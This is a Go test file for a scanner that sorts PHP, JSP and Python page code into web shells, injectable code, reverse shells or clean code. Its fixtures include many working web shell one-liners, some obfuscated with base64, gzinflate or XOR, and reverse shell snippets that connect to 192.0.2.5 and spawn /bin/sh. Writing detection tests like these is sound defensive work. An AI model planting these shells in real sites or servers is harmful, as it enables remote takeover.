package taint

import (
	"bytes"
	"compress/flate"
	"encoding/base64"
	"fmt"
	"math/rand/v2"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
)

func php(code string) Result { return Scan(Page{Language: PHP, Text: "<p><?php " + code}) }

func checkKinds(t *testing.T, language Language, opener string, cases map[Kind][]string) {
	t.Helper()
	for want, pages := range cases {
		for _, code := range pages {
			assert.Equal(t, want, Scan(Page{Language: language, Text: opener + code}).Kind, code)
			saved := "\ufeff\r\n" + strings.ReplaceAll(opener+code, "\n", "\r\n")
			assert.Equal(t, want, Scan(Page{Language: language, Text: saved}).Kind, "with CRLF: %s", code)
		}
	}
}

func TestPHP(t *testing.T) {
	checkKinds(t, PHP, "<?php ", map[Kind][]string{
		WebShell: {
			`$a = $_POST['k']; $b = trim($a) . ' 2>&1'; @SyStEm($b);`,
			"echo `$_GET[k]`;",
			`$d = $_GET['d']; passthru("cd $d; {$_COOKIE["k"]}");`,
			`if (isset($_GET['k'])) { $c = $_GET['k']; } else { $c = 'ls'; } exec($c);`,
			`$c = isset($_GET['k']) ? $_GET['k'] : 'ls'; popen("/bin/sh -c '$c'", 'r');`,
			`go(input()); function go($x) { return shell_exec($x); } function input() { return base64_decode($_SERVER['HTTP_K']); }`,
			`$f = 'sys' . strrev('met'); $f($_GET[1]);`,
			`$f = str_replace('x', '', 'pxassxthru'); $v = '_GET'; $f(${$v}[1]);`,
			`("\x12\x18\x12\x15\x04\x0c" ^ "aaaaaa")($_GET[1]);`,
			`$_GET['f']($_GET['a']);`,
			`extract($_REQUEST); $f($a);`,
			`array_map('assert', array($_POST['k']));`,
			`call_user_func($_GET['f'], $_GET['a']);`,
			`foreach ($_POST as $k => $v) { eval($v); }`,
			`$p = file_get_contents('php://input'); for ($i = 0; $i < 9; $i++) { $p[$i] = $p[$i] ^ $key[$i]; } eval('?>' . $p);`,
			`class A { function __destruct() { eval($this->c); } function __construct() { $this->c = $_POST[1]; } }`,
			`preg_replace('/.*/e', $_POST['k'], '');`,
			`file_put_contents('/tmp/a', $_POST['k']); include '/tmp/a';`,
			`// note ?> it's text <?= system($_GET['k']) ?>`,
			"$c = <<<END\n$_GET[k]\nEND;\nsystem($c);",
			`function go($c) { if (preg_match("/^\s*cd\s*$/", $c)) { return; } exec($c); } $c = $_POST['k']; if (!preg_match('/2>/', $c)) { $c .= ' 2>&1'; } go($c);`,
			`function x($t) { $o = ''; $o .= $t[$i] ^ $k[$j]; return $o; } preg_match('/a(.+)b/', file_get_contents('php://input'), $m); eval(gzuncompress(x($m[1])));`,
			`eval(unknown_decoder($_POST['k']));`,
		},
		Injectable: {
			`$h = $_GET['host']; system("ping -c 1 $h");`,
			`exec(sprintf('dig %s', $_GET['name']));`,
			`include 'pages/' . $_GET['page'];`,
			`$c = $_GET['c']; if (in_array($c, ['uptime', 'df'])) { system($c); }`,
		},
		ReverseShell: {
			`$s = fsockopen('192.0.2.5', 9); exec('/bin/sh -i <&3 >&3 2>&3');`,
			`$s = fsockopen($ip, 9); while ($c = fgets($s)) { fwrite($s, shell_exec($c)); }`,
		},
		Clean: {
			`system('ping ' . escapeshellarg($_GET['h']));`,
			`$n = $_GET['n']; $n = intval($n); system("head -n $n a");`,
			`system('kill ' . (int) $_GET['p']); exec(sprintf('kill %d', $_GET['p']));`,
			`proc_open(['ping', $_GET['h']], $pipes, $out);`,
			`$h = $_GET['h']; if (preg_match('/^[a-z0-9.-]+$/i', $h)) { system("ping $h"); }`,
			`function go($c) { if (in_array($c, $allowed)) { eval($c); } }`,
			`$db->exec($_POST['q']); Db::exec($_POST['q']);`,
			`/* system($_GET['c']); */ echo 'system($_GET["c"])'; ?> system($_GET['c'])`,
			`$jobs = ['a' => 'uptime']; system($jobs[$_GET['job']]);`,
			`function a() { $c = $_GET['c']; } function b() { system($c); }`,
			`$f = 'do_' . $_GET['action']; $f($_POST);`,
			`assert($_GET['a'] > 1); assert(is_valid($_GET['a']));`,
			`$s = fsockopen('mail.example', 25); exec('/usr/sbin/sendmail -t');`,
			"system('echo \x02');",
		},
	})
}

func TestJSP(t *testing.T) {
	checkKinds(t, JSP, "<html><% ", map[Kind][]string{
		WebShell: {
			`String a = request.getParameter("k"); if (a != null) { %><pre><% Process p = Runtime.getRuntime().exec(a); } %>`,
			`String[] all = {"/bin/sh", "-c", request.getHeader("k")}; new ProcessBuilder(all).start(); %>`,
			`Runtime.getRuntime().exec(new String[]{"cmd", "/c", request.getParameter("k")}); %>`,
			`out.print(go(request.getParameter("k"))); %><%! String go(String c) throws Exception { new java.lang.ProcessBuilder("sh", "-c", c).start(); } %>`,
			`%><%! class L { public Class g(byte[] b) { return super.defineClass(b, 0, b.length); } } %><% new L().g(c.doFinal(d.decode(request.getReader().readLine()))); %>`,
		},
		Injectable:   {`Runtime.getRuntime().exec(new String[]{"sh", "-c", "ping " + request.getParameter("h")}); %>`},
		ReverseShell: {`Socket s = new Socket("192.0.2.5", 9); Process p = new ProcessBuilder("/bin/sh").start(); %>`},
		Clean: {
			`new ProcessBuilder("ping", request.getParameter("h")).start(); %>`,
			`int n = Integer.parseInt(request.getParameter("n")); Runtime.getRuntime().exec("kill " + n); %>`,
			`%><%-- <% Runtime.getRuntime().exec(request.getParameter("k")); %> --%>`,
		},
	})
}

func TestPython(t *testing.T) {
	checkKinds(t, Python, "import os\n", map[Kind][]string{
		WebShell: {
			"form = cgi.FieldStorage()\nc = form.getvalue('k')\nprint(os.popen(c).read())",
			"def view(request):\n    c = request.GET.get('k', '')\n\n    return subprocess.check_output(c, shell=True)",
			"def go(c):\n    subprocess.run(['sh', '-c', c])\n@app.route('/a')\ndef a():\n    go(base64.b64decode(request.form['k']).decode())",
			"@app.route('/a/<c>')\ndef a(c):\n    exec(c)",
			"__import__('os').system(os.environ['HTTP_K'])",
		},
		Injectable: {
			"os.system(f'ping {request.args[\"h\"]}')",
			"subprocess.run('dig %s' % request.args['h'], shell=True)",
			"os.system('dig {}'.format(request.args['h']))",
			"render_template_string('<p>' + request.args['n'])",
		},
		ReverseShell: {"s = socket.socket()\ns.connect(('192.0.2.5', 9))\nos.dup2(s.fileno(), 0)\nsubprocess.call(['/bin/sh', '-i'])"},
		Clean: {
			"subprocess.run(['ping', request.args.get('h')])",
			"subprocess.run(['ping', request.args['h']], shell=False)",
			"subprocess.run(shlex.split('ping ' + shlex.quote(request.args['h'])))",
			"os.system('kill %d' % int(request.args['p']))",
			"def a(request):\n    c = request.GET['k']\ndef b():\n    os.system(c)",
			"'''\nos.system(request.args['k'])\n'''\njob.run(request.args['k'])\nframe.eval(request.args['k'])",
			"db = sqlite3.connect('a.db')\nsubprocess.call(['/bin/bash'])",
		},
	})
}

func TestFixedCommandsAndHostsAreListed(t *testing.T) {
	result := php(`foreach (['id', 'uname -a'] as $c) { exec("$c > $log"); } fsockopen('tcp://a.example', 9);`)
	require.Len(t, result.Commands, 1)
	assert.Equal(t, "id\nuname -a > $x", result.Commands[0].Text)
	assert.Equal(t, []string{"a.example"}, result.Hosts)
}

func TestAnIncludedFileIsPartOfThePage(t *testing.T) {
	read := func(name string, _ int) string {
		return map[string]string{"/www/img/a.png": "GIF89a<?php system($c); include 'img/a.png';"}[name]
	}
	const page = `<?php $c = $_GET['k']; require __DIR__ . '/img/a.png';`
	result := Scan(Page{Language: PHP, Path: "/www/a.php", Text: page, Read: read})
	assert.Equal(t, WebShell, result.Kind)
	assert.Equal(t, Place{strings.Index(page, "require"), "/www/img/a.png"}, result.Place)
}

func packed(code string) string {
	var out bytes.Buffer
	writer, _ := flate.NewWriter(&out, flate.BestSpeed)
	_, _ = writer.Write([]byte(code))
	_ = writer.Close()
	return fmt.Sprintf("eval(gzinflate(base64_decode('%s')));", base64.StdEncoding.EncodeToString(out.Bytes()))
}

func TestTaintSurvivesAnyChainOfStepsButNotAnEscape(t *testing.T) {
	steps := []string{`$v%d = $v%d;`, `$v%d = urldecode($v%d);`, `$v%d = same($v%d);`, `$v%d = "{$v%d}";`, `$v%d = '' . $v%d ?? 'a';`, `$v%d = array($v%d)[0];`}
	dice := rand.New(rand.NewPCG(3, 4))
	for range 300 {
		count := 1 + dice.IntN(8)
		escapeAt := dice.IntN(2 * count)
		code := `function same($a) { return $a; } $v0 = $_GET['k'];`
		for i := range count {
			step := steps[dice.IntN(len(steps))]
			if i == escapeAt {
				step = `$v%d = escapeshellarg($v%d);`
			}
			code += fmt.Sprintf(step, i+1, i)
		}
		code += fmt.Sprintf("system($v%d);", count)
		for range dice.IntN(3) {
			code = packed(code)
		}
		want := WebShell
		if escapeAt < count {
			want = Clean
		}
		require.Equal(t, want, php(code).Kind, code)
	}
}

func TestNestingPastTheLimitIsReported(t *testing.T) {
	assert.True(t, php(strings.Repeat("(", 2*maxNesting)+"system($_GET[1]);").TooDeep)
	assert.Equal(t, WebShell, php(strings.Repeat("(", maxNesting/2)+"system($_GET[1]);").Kind)
}

var hostile = []string{
	"(", "$a=", `$a.=$a."x";`, `"{$`, "<<<A\n", "$a[1]", "function f($a){f($a);system($a.$a);}", `$e='eval($e);';eval($e);`, "def f():\n ", "a.", "<", "/*", `"$a[`,
	`$a=$_GET[1].$a.$a;system($a);`, `$a=sprintf("%s%s%s",$a,$a,$a);`, "foreach(", "$a=[$a,$a,$a];",
	`function g($a){$a($a);$a($a);}g("g");`, `"\x61\x62cd";`, `\u0061`, `$_SESSION[$a]=$_GET[1];`,
}

func FuzzScan(f *testing.F) {
	for _, seed := range hostile {
		f.Add(strings.Repeat(seed, 5))
	}
	f.Fuzz(func(t *testing.T, code string) {
		for language, opener := range map[Language]string{PHP: "<?php eval;", JSP: "<% exec;", Python: "exec\n", Perl: "#", ASP: "<%"} {
			result := Scan(Page{Language: language, Text: opener + code})
			assert.Less(t, result.Offset, len(opener+code))
			assert.Less(t, result.SignPlace.Offset, len(opener+code))
		}
	})
}

// The speed must be the same at both sizes.
func BenchmarkHostilePages(b *testing.B) {
	for i, piece := range hostile {
		for _, size := range []int{MaxSize / 16, MaxSize} {
			b.Run(fmt.Sprint(i, "/", size), func(b *testing.B) {
				text := "<?php <% exec; $a='" + strings.Repeat("a", size/8) + "';\n" + strings.Repeat(piece, size/len(piece))
				b.SetBytes(int64(3 * size))
				for b.Loop() {
					for _, language := range []Language{PHP, JSP, Python} {
						Scan(Page{Language: language, Text: text})
					}
				}
			})
		}
	}
}
